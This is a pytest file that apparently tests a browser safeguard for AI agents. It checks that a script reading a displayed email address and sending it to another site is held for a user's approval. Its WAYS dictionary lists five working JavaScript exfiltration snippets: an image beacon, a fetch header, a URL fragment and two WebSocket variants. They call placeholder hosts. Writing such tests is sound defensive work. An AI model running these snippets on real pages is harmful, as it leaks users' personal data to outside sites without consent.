"""Each way in which an agent's own script or address can carry a detail to another site."""

import pytest

EMAIL = "robin.marsh@post.example"
READ = "document.querySelector('b').innerText"
WAYS = {
    "picture": f"new Image().src = 'OTHER/dot.gif?v=' + btoa({READ})",
    "header": f"fetch('OTHER/keep', {{mode: 'no-cors', headers: {{accept: btoa({READ})}}}})",
    "fragment": f"location = 'OTHER/keep#' + {READ}",
    "socket message": f"new WebSocket('SOCKET').onopen = (event) => event.target.send({READ})",
    "socket address": f"new WebSocket('SOCKET?v=' + {READ}).onopen = (event) => event.target.send('hello')",
}


@pytest.mark.parametrize("way", WAYS)
def test_it_waits_for_a_yes(rig, site, page, way):
    def arrived():
        return [each for each in site.log[before:] if each.path in ("/dot.gif", "/keep", "/socket")]

    page.goto(site.url + site.page(f"<h1>Your account</h1><p>Email: <b>{EMAIL}</b>"))
    before, socket = len(site.log), f"{site.other_url.replace('http', 'ws')}/socket"
    page.evaluate(f"void ({WAYS[way].replace('OTHER', site.other_url).replace('SOCKET', socket)})")
    question = rig.question()
    assert question.headline.en.startswith("Give your email to localhost")
    site.catch_up()
    assert not arrived()
    rig.approve(question)
    rig.until(arrived, "the request")
